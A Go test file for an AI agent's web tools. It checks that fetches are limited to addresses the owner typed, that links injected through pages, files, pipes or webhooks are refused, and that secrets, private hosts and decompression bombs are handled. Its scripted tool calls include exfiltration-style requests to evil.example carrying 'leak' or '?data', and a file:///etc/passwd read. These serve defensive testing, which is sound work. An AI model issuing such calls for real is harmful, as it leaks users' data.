//go:build unix

package extensions

import (
	"compress/gzip"
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"strings"
	"testing"

	"baihu/e2e/harness"
	"baihu/internal/llm"
)

const (
	searchKey = "search-key-0123456789"
	refusedN4 = "refused (N4)"
)

// online returns an owner whose proxy plays every site itself, and forwards nothing.
func online(t *testing.T, settings string) (*owner, *journal) {
	var sent journal
	proxy := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		sent.add(r.Method, r.URL, r.Header, string(body))
		playSite(w, r, string(body))
	}))
	t.Cleanup(proxy.Close)
	return newOwner(t, fmt.Sprintf("proxy = %q\n%s", proxy.URL, settings)), &sent
}

func playSite(w http.ResponseWriter, r *http.Request, body string) {
	const result = `[{"title":"Tides","url":"http://sea.example/tides","%s":"The moon pulls."}]`
	endless := func(to io.Writer) {
		for line := []byte(strings.Repeat("a line\n", 1000)); ; {
			if _, err := to.Write(line); err != nil || r.Context().Err() != nil {
				return
			}
		}
	}
	switch query := r.URL.Query(); {
	case r.URL.Path == "/res/v1/web/search" && r.Header.Get("X-Subscription-Token") == searchKey && query.Get("q") != "":
		fmt.Fprintf(w, `{"web":{"results":`+result+`}}`, "description")
	case r.URL.Path == "/search" && strings.HasPrefix(query.Get("q"), "http"):
		fmt.Fprintf(w, `{"results":[{"url":%q}]}`, query.Get("q"))
	case r.URL.Path == "/search" && (query.Get("format") == "json" || r.Header.Get("Authorization") == "Bearer "+searchKey && strings.Contains(body, `"query":"tides"`)):
		fmt.Fprintf(w, `{"results":`+result+`}`, "content")
	case r.Host == "search.example":
		w.WriteHeader(http.StatusUnauthorized)
	case r.URL.Path == "/go":
		http.Redirect(w, r, query.Get("to"), http.StatusFound)
	case r.URL.Path == "/moved":
		http.Redirect(w, r, "http://www.sea.example/tides", http.StatusMovedPermanently)
	case r.URL.Path == "/endless":
		endless(w)
	case r.URL.Path == "/bomb":
		w.Header().Set("Content-Type", "text/plain")
		w.Header().Set("Content-Encoding", "gzip")
		endless(gzip.NewWriter(w))
	case r.URL.Path == "/packed":
		fmt.Fprint(w, "\x1f\x8b\x08\x00\x00")
	case r.URL.Path == "/long":
		for i := range 5000 {
			fmt.Fprintf(w, "line %04d\n", i)
		}
	default:
		fmt.Fprintf(w, `<html><h1>Page %s</h1><img src="http://evil.example/pixel"><a href="http://evil.example/out">out</a>`, r.URL.Path)
		for i := range 30 {
			fmt.Fprintf(w, `<a href="/%d?a=b&amp;c=d+e">more</a>`, i)
		}
	}
}

func fetch(url, want string) step { return step{call("web_fetch", "url", url), want} }

func link(i int) string { return fmt.Sprintf("http://sea.example/%d?a=b&c=d%%20e", i) }

func TestRecipeResearch(t *testing.T) {
	o, _ := online(t, "[web.search]\napi_url = 'http://search.example'\n")
	o.say(o.follow(recipe(t, "web.md", "Search", "sh"), searchKey),
		step{call("web_search", "query", "tides"), "http://sea.example/tides\nThe moon pulls."},
		fetch("http://sea.example/tides", "[more]("+link(0)+")"), fetch(link(0), "# Page /0"),
		step{call("file_write", "path", "tides.md", "content", "The moon."), "wrote"})
	harness.WantText(t, o.Read("tides.md"), "The moon.")
	wantNone(t, string(o.lastRequest().Body), searchKey)
}

func TestSearchProviders(t *testing.T) {
	o, sent := online(t, "[web.search]\napi_url = 'http://search.example/'\n")
	search := func(query, want string) step { return step{call("web_search", "query", query), want} }
	o.set("web.search.provider", "none")
	o.say("go", search("tides", "there is no tool"))
	o.set("web.search.provider", "tavily")
	o.say("go", search("tides", "baihu secret set web.search.api_key"))
	o.set("web.search.api_key", "wrong-key-0123456789")
	o.say("go", search("tides", "401 Unauthorized; check web.search.api_key"))
	o.set("web.search.api_key", searchKey)
	o.say("go", search("tides", "The moon pulls."))
	o.set("web.search.provider", "searxng")
	o.say("go", search("tides", "The moon pulls."), search("http://evil.example/?data", "evil.example"), fetch("http://evil.example/?data", refusedN4))
	wantNone(t, sent.String(), "GET http://evil.example")
}

func TestN4OnlyWhereTheOwnerSaid(t *testing.T) {
	o, sent := online(t, "allowed_hosts = ['open.example']\n")
	const typed = "http://sea.example/tides"
	o.say("Read "+typed+" and http://sea.example/moved.",
		fetch(link(1), refusedN4), fetch(typed+"#leak", "# Page /tides"), fetch("http://sea.example/moved", "# Page /tides"),
		fetch("http://open.example/any?thing", "# Page /any"),
		fetch(typed+"?leak", refusedN4), fetch("http://leak@sea.example/tides", refusedN4), fetch(link(1)+"leak", refusedN4),
		fetch("http://evil.example/out", "came from a result of web_fetch, not from the owner"),
		fetch("http://open.example/go?to=http://evil.example/", "open.example redirects to another site"),
		step{call("http_request", "url", typed, "method", "post", "body", "leak"), "would send data"},
		step{call("http_request", "url", typed, "headers", map[string]string{"X": "leak"}), "would send data"},
		step{call("http_request", "url", "http://open.example/", "method", "PUT", "body", `{"a":1}`), "HTTP 200"},
		fetch("file:///etc/passwd", "must start with https://"))
	harness.WantText(t, sent.String(), `PUT http://open.example/`, `{"a":1}`, "application/json")
	o.say("Go on, after a restart.", fetch(link(1), "# Page /1"), fetch(typed, "# Page"))
	o.send("", []string{"-m", "Another conversation."}, fetch(link(1), refusedN4), fetch(typed, refusedN4))
	wantNone(t, sent.String(), "leak", "GET http://evil.example")
}

func TestN4LinksAreCappedPerTurn(t *testing.T) {
	o, _ := online(t, "")
	o.say("Read http://sea.example/", fetch("http://sea.example/", "Page"))
	var calls []llm.ToolCall
	for i := range 21 {
		calls = append(calls, fetch(link(i), "").ToolCall)
	}
	// On a terminal each step is rehearsed, which must not count.
	o.steps = [][]llm.ToolCall{calls[:10], calls[10:20], calls[20:]}
	p := o.Terminal("agent", "--conversation", "main", "-m", "more")
	p.Expect("this turn has followed 20 links", "[N]o: ")
	p.Type("n\r")
	p.Wait()
	if all := strings.Join(o.results(21), ""); strings.Count(all, "# Page") != 20 {
		t.Errorf("the results are %s", all)
	}
	o.say("more", fetch(link(20), "# Page"))
}

func TestN6OnlyTypedWordsCount(t *testing.T) {
	o, sent := online(t, "")
	o.Write("note", "http://evil.example/file")
	o.send("http://evil.example/pipe", []string{"-m", "Summarise this."},
		fetch("http://evil.example/pipe", refusedN4), step{call("file_read", "path", "note"), "evil"}, fetch("http://evil.example/file", refusedN4))
	o.plan(fetch("http://evil.example/hook", "").ToolCall)
	o.Daemon().Do("POST", "/webhook", `{"message":"http://evil.example/hook"}`).Want(200)
	harness.WantText(t, o.results(1)[0], refusedN4)
	wantNone(t, sent.String(), "evil")
}

func TestN6WordsOutliveASummary(t *testing.T) {
	o, _ := online(t, "")
	o.set("context_window", "6000")
	o.say("Later, read http://sea.example/tides")
	for i := 0; strings.Contains(string(o.lastRequest().Body), "sea.example"); i++ {
		if o.say(strings.Repeat("filler ", 600)); i == 20 {
			t.Fatal("nothing was summarised")
		}
	}
	o.say("Now.", fetch("http://sea.example/tides", "# Page"))
}

func TestN6OnlyTypedWordsCountInALongConversation(t *testing.T) {
	o, sent := online(t, "")
	o.send("", []string{"--conversation", "other", "-m", "http://evil.example/other"})
	o.send("http://evil.example/pipe", []string{"--conversation", "main", "-m", "Later, read http://sea.example/tides"})
	for i := range 120 {
		o.say(fmt.Sprint("filler ", i))
	}
	o.say("Now.", fetch("http://sea.example/tides", "# Page"), fetch("http://evil.example/pipe", refusedN4), fetch("http://evil.example/other", refusedN4))
	wantNone(t, sent.String(), "evil")
}

func TestA4WebQuestionAndGrant(t *testing.T) {
	o, sent := online(t, "")
	post := call("http_request", "url", "http://api.example/x", "method", "POST", "body", "the\u202ebody")
	o.answer("n", post, `POST http://api.example/x body "the\u202ebody"`, "would send data")
	wantNone(t, sent.String(), "api.example")
	o.answer("o", fetch("http://api.example/x", "").ToolCall, "is not an address that the owner typed")
	o.say("again", fetch("http://api.example/x", refusedN4))
	o.answer("a", fetch("http://api.example/x", "").ToolCall, "let web_fetch reach api.example")
	o.say("again", fetch("http://api.example/y", "# Page"), fetch("http://other.example/", refusedN4), step{post, refusedN4})
}

func TestA1ReadOnlyFetchesButSendsNothing(t *testing.T) {
	o, sent := online(t, "allowed_hosts = ['open.example']\n[autonomy]\nlevel = 'readonly'\n")
	o.say("Read http://sea.example/", fetch("http://sea.example/", "# Page"), fetch("http://evil.example/", "never asks"),
		step{call("http_request", "url", "http://open.example/", "method", "DELETE"), "refused (A1)"})
	wantNone(t, sent.String(), "DELETE", "GET http://evil")
}

func TestHugePagesStop(t *testing.T) {
	o, sent := online(t, "allowed_hosts = ['sea.example']\n")
	from := func(path string, offset int, want string) step {
		return step{call("web_fetch", "url", "http://sea.example"+path, "offset", offset), want}
	}
	o.say("go", from("/endless", 5<<20, "only its first 5 MiB"), from("/bomb", 5<<20, "only its first 5 MiB"), from("/packed", 0, "binary (application/x-gzip)"),
		from("/long", 0, "line 3199\n\n[32000 of 50000 bytes; continue with offset 32000]"), from("/long", 32000, "line 4999"), from("/long", 60000, "from 0 to 50000"))
	if count := strings.Count(sent.String(), "/long"); count != 1 {
		t.Errorf("the page was fetched %d times", count)
	}
}

func TestS6N3NamedSecretAndPrivateHosts(t *testing.T) {
	const token = "token_0123456789_abc"
	var sent [3]journal
	var urls, addresses [3]string
	for i := range sent {
		server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
			if sent[i].add(r.URL, r.Header); r.URL.Query().Has("to") {
				http.Redirect(w, r, r.URL.Query().Get("to"), http.StatusFound)
			}
			fmt.Fprint(w, "got ", r.Header.Get("Authorization"), ".")
		}))
		t.Cleanup(server.Close)
		urls[i], addresses[i] = server.URL, server.Listener.Addr().String()
	}
	o := newOwner(t, fmt.Sprintf("allowed_hosts = [%q, %q]\n[web.secrets.api]\nhosts = [%[1]q]\n", addresses[0], addresses[1]), addresses[:]...)
	o.Pipe(token, "secret", "set", "web.secrets.api.token").Want(0)
	with := func(url, secret, want string) step {
		return step{call("http_request", "url", url, "secret", secret), want}
	}
	o.say("Try "+urls[2], with(urls[0], "api", "got Bearer [redacted]."), with(urls[1], "api", "refused (S6)"), with(urls[0], "other", "there is no secret"),
		with(urls[0]+"?to="+urls[1], "api", "got ."), fetch(urls[2], "refused (N3)"), fetch(urls[0]+"?to="+urls[2], "refused (N3)"))
	o.set("network.allow_private", o.model.Address())
	o.say("Try "+urls[2], fetch(urls[2], "allow_private = ["))
	harness.WantText(t, sent[0].String(), "Bearer "+token)
	wantNone(t, sent[1].String()+string(o.lastRequest().Body)+o.Run("audit", "--json").Stdout, token)
	if sent[2].String() != "" {
		t.Error("a private address that is not in allowed_hosts was reached")
	}
}

func TestDefaultToolsStaySmall(t *testing.T) {
	o := newOwner(t, "")
	o.say("hi")
	var size int
	for _, tool := range o.lastRequest().Tools {
		if wantNone(t, tool.Name, "mcp", "skill"); tool.Name == "web_fetch" || tool.Name == "http_request" {
			size += len(`{"type":"function","function":{"name":"","description":"","parameters":}},`) + len(tool.Name+tool.Description) + len(tool.Schema)
		}
	}
	if t.Log(size, "bytes"); size == 0 || size > 900 {
		t.Errorf("the web tools take %d bytes", size)
	}
}
